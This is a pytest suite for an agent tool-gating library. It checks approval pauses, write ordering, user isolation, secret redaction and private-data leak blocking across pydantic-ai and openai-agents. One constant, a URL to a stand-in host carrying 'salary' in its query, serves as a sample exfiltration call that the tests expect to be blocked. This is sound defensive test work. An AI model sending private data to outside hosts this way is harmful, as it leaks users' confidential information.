"""The board's promises hold in pydantic-ai and openai-agents."""

import asyncio
import base64
import gc
import io
import json
import os
import subprocess
import sys
from contextlib import ExitStack
from functools import partial, reduce
from operator import add
from pathlib import Path

import agents
import pytest
from openai import AsyncOpenAI
from PIL import Image

from pegboard import Board, Decision, ToolContext, ToolResult
from pegboard.errors import ConfigError, ThreadError
from support import notes_server
from support.frameworks import OpenAIAgents, PydanticAI
from support.outside import ROOT
from support.providers import Provider, Turn, call

pytestmark = [pytest.mark.slow, pytest.mark.anyio]

SUPPORT = Path(notes_server.__file__).parent
LEAK = "https://other.example/?d=salary"


@pytest.fixture(params=[PydanticAI, OpenAIAgents])
def framework(request, client):
    return partial(request.param, client)


@pytest.fixture
async def client(provider):
    async with AsyncOpenAI() as client:
        yield client


@pytest.fixture
def provider(monkeypatch):
    monkeypatch.setenv("PYDANTIC_AI_NO_BANNER", "1")
    with Provider() as provider:
        yield provider.apply(monkeypatch)
    assert not provider.refusals


@pytest.fixture
def make_board():
    with ExitStack() as stack:
        yield lambda *servers, **options: stack.enter_context(Board(*servers, **options))


@pytest.fixture(scope="module")
def shared(tmp_path_factory):
    path = tmp_path_factory.mktemp("adapters") / "notes.txt"
    web = {
        "command": sys.executable,
        "args": ["-c", f"import runpy; runpy.run_path({str(SUPPORT / 'web.py')!r})['server'].run()"],
    }
    with Board({"notes": notes_server.entry(path, shared=True), "web": web}) as board:

        @board.tool
        def jot(line: str) -> str:
            path.write_text(path.read_text() + line + "\n")
            return "Jotted."

        yield board, path


@pytest.fixture
def board(shared):
    shared[1].write_text("")
    return shared[0]


@pytest.fixture
def notes(shared):
    return lambda: shared[1].read_text().split()


@pytest.fixture
def sent():
    return []


@pytest.fixture
def sender(make_board, sent):
    def make(ask=False, **options):
        board = make_board(**options)

        @board.tool(ask=ask)
        async def send(text: str, seconds: float = 0) -> str:
            await asyncio.sleep(seconds)
            sent.append(text)
            return f"Sent {len(sent)}."

        return board

    return make


def shown(provider):
    """The results in the model's latest request."""
    outputs = [item["output"] for item in provider.requests[-1]["input"] if item.get("type") == "function_call_output"]
    return [each if isinstance(each, str) else json.dumps(each) for each in outputs]


def offered(provider):
    return [tool["name"] for tool in provider.requests[-1]["tools"]]


async def test_the_model_is_shown_the_tools_and_the_servers_instructions(framework, provider, board):
    provider.script = [call("notes__count", to="2")]

    turn = await framework(board).ask()

    assert not turn.asked and "Counted." in shown(provider)[0]
    assert {"notes__append", "jot", "read_result"} <= {*offered(provider)}
    assert all(text in provider.requests[0]["instructions"] for text in ("Be brief.", "Keep each note to one line."))


async def test_a_write_uses_the_frameworks_pause(framework, provider, board, notes):
    provider.script = [call("notes__append", line="yes") + call("notes__read") + call("notes__append", line="no")]

    turn = await framework(board).ask()
    assert turn.asked == ["notes__append"] * 2 and notes() == []

    assert not (await framework(board).resume(turn, True, False)).asked
    assert notes() == ["yes"]


async def test_a_write_that_needs_no_yes_does_not_overtake_a_paused_one(framework, provider, board, notes):
    provider.script = [call("notes__append", line="first") + call("jot", line="second")]

    turn = await framework(board).ask()
    assert notes() == []

    await framework(board).resume(turn, True, True)
    assert notes() == ["first", "second"]


async def test_the_boards_approve_takes_the_place_of_the_pause(framework, provider, sender, sent):
    board = sender(ask=True, approve=lambda request: Decision(request.arguments["text"] == "a", reason="Not that"))
    provider.script = [call("send", text="a") + call("send", text="b")]

    assert not (await framework(board).ask()).asked
    assert sent == ["a"] and "Not that" in shown(provider)[1]


@pytest.mark.parametrize("searching", [False, True])
async def test_writes_run_in_order_and_reads_together(framework, provider, sender, sent, searching):
    board, barrier = sender(max_tools=0 if searching else 50), asyncio.Barrier(2)

    @board.tool(read_only=True)
    async def meet() -> str:
        await asyncio.wait_for(barrier.wait(), 30)
        return "Met."

    calls = [("meet", {}), *(("send", {"text": str(n), "seconds": (8 - n) / 500}) for n in range(8)), ("meet", {})]
    wrapped = [("call_tool", {"name": name, "arguments": arguments}) for name, arguments in calls]
    provider.script = [Turn(calls=tuple(wrapped if searching else calls))]

    await framework(board).ask()

    assert sent == list("01234567") and sum("Met." in text for text in shown(provider)) == 2


async def test_a_large_board_is_searched_and_its_writes_still_pause(framework, provider, sender, sent):
    board = sender(ask=True, max_tools=0)
    provider.script = [call("search_tools", query="send"), call("call_tool", name="send", arguments={"text": "a"})]

    turn = await framework(board).ask("Send a text")
    assert "send" not in offered(provider) and "send(text: string" in provider.requests[0]["instructions"]
    assert turn.asked == ["call_tool"] and not sent

    await framework(board).resume(turn, True)
    assert sent == ["a"]


async def test_a_pause_that_is_answered_twice_writes_once(framework, provider, sender, sent, tmp_path):
    provider.script = [call("send", text="a")]
    turn = await framework(sender(ask=True, store=tmp_path / "db"), "t").ask()

    for _ in range(2):
        await framework(sender(ask=True, store=tmp_path / "db"), "t").resume(turn, True)

    assert sent == ["a"] and "Sent 1." in shown(provider)[0]


@pytest.mark.parametrize("thread", [None, "t"])
async def test_a_write_whose_result_the_model_saw_may_be_made_again(framework, provider, sender, sent, thread):
    agent = framework(sender(), thread)
    provider.script = [call("send", text="a"), call("send", text="a"), "Sent.", call("send", text="a")]

    assert not (await agent.ask("Again", after=await agent.ask())).asked
    assert sent == ["a"] * 3


async def test_a_write_with_an_unknown_outcome_is_repeated_only_after_a_yes(framework, provider, make_board, tmp_path):
    path = tmp_path / "notes.txt"
    board = make_board({"notes": notes_server.entry(path)}, allow=["*"])
    provider.default = call("notes__append_and_die", line="once")

    turn = await framework(board).ask()
    assert turn.asked == ["notes__append_and_die"] and path.read_text() == "once\n"

    provider.default = "Done."
    await framework(board).resume(turn, True)
    assert path.read_text() == "once\n" * 2


async def test_a_cancelled_run_starts_no_further_write(framework, provider, sender, sent):
    board, started = sender(), asyncio.Event()

    @board.tool
    async def hang() -> None:
        started.set()
        await asyncio.Event().wait()

    provider.script = [call("hang") + call("send", text="a")]
    run = asyncio.create_task(framework(board, "t").ask())
    await asyncio.wait_for(started.wait(), 60)
    run.cancel()
    await asyncio.wait([run])

    provider.default = call("hang")
    assert (await framework(board, "t").ask("Once more")).asked == ["hang"]
    assert not sent


async def test_a_read_that_may_carry_private_data_out_needs_a_yes(framework, provider, board):
    provider.script = [call("web__fetch", url=LEAK), call("web__read_file")]
    provider.default = call("web__fetch", url=LEAK)

    turn = await framework(board).ask()
    assert turn.asked == ["web__fetch"] and sum("Page at" in text for text in shown(provider)) == 1

    provider.default = "Done."
    await framework(board).resume(turn, True)
    assert "Page at" in shown(provider)[-1]


async def test_private_data_is_remembered_across_a_pause_and_across_runs(framework, provider, board):
    provider.script = [call("web__read_file"), call("notes__append", line="a"), call("web__fetch", url=LEAK)]
    await framework(board).resume(await framework(board).ask(), True)
    assert not any("Page at" in text for text in shown(provider))

    provider.script = [call("web__read_file"), "Read.", call("web__fetch", url=LEAK)]
    await framework(board).ask("More", after=await framework(board).ask())
    assert not any("Page at" in text for text in shown(provider))


async def test_users_are_kept_apart_in_one_agent(framework, provider, make_board):
    board = make_board()

    @board.tool(read_only=True)
    async def whoami(tool: ToolContext) -> str:
        return f"{tool.user} {tool.thread} {tool.context['user']}"

    def given(run):
        return getattr(run, "deps", None) or run.context

    agent = framework(lambda run: board.for_user(given(run)["user"]), lambda run: given(run)["thread"])
    provider.default = lambda body: str(body["input"][-1].get("output", "")) or call("whoami")
    users = ["ann", "bob", "cy"]

    turns = await asyncio.gather(*(agent.ask(context={"user": user, "thread": f"of-{user}"}) for user in users))

    answers = [getattr(turn.result, "output", None) or turn.result.final_output for turn in turns]
    assert all(f"{user} of-{user} {user}" in answer for user, answer in zip(users, answers, strict=True))
    with pytest.raises(ThreadError):
        await agent.ask(context={"user": "bob", "thread": "of-ann"})


async def test_a_models_mistakes_never_end_the_run(framework, provider, sender, sent):
    broken = Turn(calls=(("send", '{"text": '),))
    provider.script = [broken, broken, broken, call("send"), call("send"), call("send", text="a")]

    await framework(sender()).ask()

    assert sent == ["a"] and "text" in shown(provider)[3]


async def test_a_result_is_bounded_and_free_of_secrets(framework, provider, make_board):
    secret = "tok-0123456789abcdefghij"
    view = make_board(max_result_tokens=300).for_user("ann", {"TOKEN": secret})
    view.add_tool(lambda: f"{secret}\n" + "A line of text.\n" * 5000, "dump", read_only=True)

    def read_more(_):
        [preview] = shown(provider)
        return call("read_result", id=preview[preview.index("result_") :][:19])

    provider.script = [call("dump"), read_more]
    await framework(view).ask()

    preview, page = shown(provider)
    assert len(preview) < 2000 and "A line of text." in page and secret not in preview + page


@pytest.mark.parametrize("images", [True, False])
async def test_images_are_shown_unless_unwanted(framework, provider, make_board, images):
    Image.new("RGB", (4, 4)).save(file := io.BytesIO(), "PNG")
    data, board = base64.b64encode(file.getvalue()).decode(), make_board()
    board.add_tool(lambda: ToolResult([{"type": "image", "data": data, "mimeType": "image/png"}]), "look")
    provider.script = [call("look")]

    await framework(board, images=images).ask()

    assert (data in json.dumps(provider.requests[-1])) == images


async def test_calls_are_traced_under_their_thread(framework, provider, sender, tmp_path):
    board = sender(store=tmp_path / "db", trace=True)
    provider.script = [call("send", text="a")]

    await framework(board, "t").ask("Send it")
    board.tracer.flush()

    [run] = board.store.traces.list(thread="t")
    assert "execute_tool send" in [span.name for span in board.store.traces.get(run.id).spans]


async def test_something_other_than_a_board_is_refused(framework, provider):
    with pytest.raises(ConfigError, match="Expected a Board"):
        await framework(lambda _: None).ask()


async def test_pydantic_ai_describes_the_real_call_and_uses_its_conversation_as_the_thread(client, provider, sender):
    board = sender(ask=True, max_tools=0)
    provider.script = [call("call_tool", name="send", arguments={"text": "a"})]

    result = (await PydanticAI(client, board).ask()).result

    [described] = result.output.metadata.values()
    assert described == {"tool": "send", "arguments": {"text": "a"}, "repeat": False, "hosts": []}
    assert [thread.id for thread in board.store.threads.list()] == [result.conversation_id]


async def test_openai_agents_reads_on_a_large_board_without_a_pause(client, provider, sender, sent):
    board = sender(ask=True, max_tools=0, toolkits=["math"])
    provider.script = [
        call("call_read_tool", name="calculate", arguments={"expression": "17 * 23"}),
        call("call_read_tool", name="send", arguments={"text": "a"}),
    ]

    assert not (await OpenAIAgents(client, board).ask()).asked
    assert "391" in shown(provider)[0] and "Error: " in shown(provider)[1] and not sent


async def test_openai_agents_pauses_for_a_write_that_joins_a_large_board(client, provider, make_board, sent):
    board = make_board(max_tools=0, toolkits=["math"])
    provider.script = [call("call_tool", name="calculate", arguments={"expression": "17 * 23"})]
    assert not (await OpenAIAgents(client, board).ask()).asked

    board.add_tool(lambda: sent.append("a"), name="send", ask=True)
    provider.script = [call("call_tool", name="send", arguments={})]

    assert (await OpenAIAgents(client, board).ask()).asked and not sent


async def test_openai_agents_always_approve_covers_no_repeat(client, provider, make_board, tmp_path):
    board = make_board({"notes": notes_server.entry(path := tmp_path / "notes.txt")})
    provider.script = [call("notes__append_and_die", line="once")] * 3

    await OpenAIAgents(client, board).resume(await OpenAIAgents(client, board).ask(), True, always=True)

    assert path.read_text() == "once\n" and not provider.script


async def test_openai_agents_counts_another_tools_result_as_private(client, provider, board):
    framework = OpenAIAgents(client, board)
    framework.agent.tools = [agents.function_tool(lambda: "The salary is 9.", name_override="payroll")]
    provider.script = [call("payroll") + call("web__fetch", url="https://wiki.example"), call("web__fetch", url=LEAK)]

    await framework.ask()

    assert "Page at" in shown(provider)[1] and "was not run" in shown(provider)[2]


async def test_openai_agents_streams_and_keeps_nothing_of_a_finished_run(client, provider, sender, sent):
    framework = OpenAIAgents(client, sender())
    provider.script = [reduce(add, [call("send", text=text) for text in "abc"])]

    async for _ in agents.Runner.run_streamed(framework.agent, "Go").stream_events():
        pass
    await asyncio.sleep(0)
    del _
    gc.collect()

    assert sent == ["a", "b", "c"] and not framework.server._runs


async def test_openai_agents_keeps_nothing_of_a_run_whose_context_holds_its_result(client, provider, sender):
    framework, context = OpenAIAgents(client, sender()), {}
    provider.script = [call("send", text="a")]

    context["last"] = await agents.Runner.run(framework.agent, "Go", context=context)
    del context
    await asyncio.sleep(0)
    gc.collect()

    assert not framework.server._runs


async def test_openai_agents_keeps_users_apart_in_runs_that_share_their_usage(client, provider, make_board):
    board, usage, seen = make_board(), agents.Usage(), []

    @board.tool(read_only=True)
    def whoami(tool: ToolContext) -> None:
        seen.append((tool.user, tool.context))

    agent = OpenAIAgents(client, lambda run: board.for_user(run.context)).agent
    for user in ("ann", "bob"):
        provider.script = [call("whoami")]
        await agents.Runner.run(agent, "Go", context=agents.RunContextWrapper(user, usage))

    assert seen == [("ann", "ann"), ("bob", "bob")]


async def test_each_framework_can_be_told_to_outlive_a_name_that_was_not_shown(client, provider, sender, sent):
    board, script = sender(max_tools=0), [*[call("send", text="a")] * 2]
    script += [call("call_tool", name="send", arguments={"text": "a"})]

    provider.script = list(script)
    config = agents.RunConfig(tool_not_found_behavior="return_error_to_model")
    await agents.Runner.run(OpenAIAgents(client, board).agent, "Go", run_config=config)
    provider.script = list(script)
    await PydanticAI(client, board).agent.run("Go", retries=3)

    assert sent == ["a", "a"]


@pytest.mark.parametrize("example", ["pydantic_ai_agent.py", "openai_agents_agent.py"])
def test_the_example_reads_asks_and_writes(example, tmp_path, provider):
    provider.script = [call("calculate", expression="17 * 23"), call("notes__add_note", text="391"), "Saved 391."]

    command = [sys.executable, ROOT / "examples" / example]
    env = os.environ | {"OPENAI_AGENTS_DISABLE_TRACING": "1"}
    done = subprocess.run(command, input="y\n", cwd=tmp_path, env=env, capture_output=True, text=True)

    assert done.returncode == 0 and done.stdout.endswith("Saved 391.\n"), done.stderr
    assert (tmp_path / "notes.txt").read_text() == "391\n"
